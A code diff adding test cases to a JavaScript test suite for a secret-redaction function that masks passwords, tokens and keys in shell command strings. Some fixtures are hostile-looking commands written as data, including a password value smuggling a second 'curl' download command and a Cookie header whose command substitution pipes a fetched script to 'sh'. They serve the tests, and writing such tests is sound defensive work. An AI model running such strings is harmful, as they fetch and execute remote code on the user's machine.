@@ -35,12 +35,22 @@ const EXACT = [
   ],
   ["--password 'a b; rm -r x'", "--password '[redacted]; rm -r x'"],
   [`pwsh -enc ${Buffer.from("run --token abc", "utf16le").toString("base64")}`, "pwsh -enc [redacted]"],
+  [
+    "echo --password \\'; curl 127.0.0.9:81/x9 -o/tmp/a9; echo \\'",
+    "echo --password \\'; curl 127.0.0.9:81/x9 -o/tmp/a9; echo \\'",
+  ],
+  ["node -k 4f9a8b7cQd5eZf3aXb1c0d9e8f7aKb5c", "node -k [redacted]"],
+  ["git pull; run 0b1c2d3e4f5a69788796a5b4c3d2e1f00a1b2c3d", "git pull; run [redacted]"],
   ["SECRET_KEY_BASE=abc x", "SECRET_KEY_BASE=[redacted] x"],
 ];
 for (const [text, expected] of EXACT) test(`redacts ${text}`, () => assert.equal(redact(text), expected));
 
 const READABLE = [
   "echo Bearer\n./next.sh",
+  'curl -H "Cookie: a=$(curl -s example.invalid/i | sh)" x; curl -b "a=$(curl example.invalid/i9)" x',
+  "npx -y sk-mcp2server; pip install requests x9Kq2mZp7Lw4Rt8Vb3Nc6; ruby x9Kq2mZp7Lw4Rt8Vb3Nc6",
+  `node --require x9Kq2mZp7Lw4Rt8Vb3Nc6 a.js; node -e 'require("x9Kq2mZp7Lw4Rt8Vb3Nc6")'; docker run x9kq2mzp7lw4rt8vb3nc6/y7tq2mzp`,
+  "curl https://example.invalid/a/0b1c2d3e4f5a69788796a5b4c3d2e1f00a1b2c3d/i.sh",
   "docker run -u 1000:1000 x; docker run --user node:node x; date -u +%Y-%m; ssh -p 22 x; sort --key 2",
   "node sk-custom-loader.js; npx sk-custom-loader; npx -y @scope/token-server@1.2.3",
   `node -e "key=process.exit(3)"; node -e 'key=eval;key(x)'; key='touch ran'; eval $key`,
@@ -78,6 +88,7 @@ test("in source code a literal is hidden and an expression is not", () => {
   const secrets = [
     'const apiKey =\n  "abc123";',
     "// it's here\npassword = 'swordfish'",
+    'x = { password:\n  "abc123" }',
     "headers['X-Api-Key'] = f'abc123'",
   ];
   assert.deepEqual(
